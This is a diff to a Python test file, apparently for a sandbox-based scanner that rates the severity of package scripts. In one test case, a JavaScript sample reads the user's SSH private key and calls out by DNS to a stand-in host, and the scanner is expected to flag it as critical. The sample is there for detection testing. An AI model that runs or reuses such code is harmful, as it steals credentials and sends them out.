@@ -92,7 +92,8 @@ def test_with_no_sandbox_the_report_says_that_nothing_was_watched():
     ("script", "severity"),
     [
         (
-            "require('fs').readFileSync(process.env.HOME + '/.ssh/id_rsa'); require('dns').lookup('drop.example.test', () => {})",
+            "require('fs').readFileSync(process.env.HOME + '/.ssh/id_rsa');"
+            "require('dns').lookup('drop.example.test', () => {})",
             "critical",
         ),
         ("require('fs').writeFileSync('built.txt', '')", None),
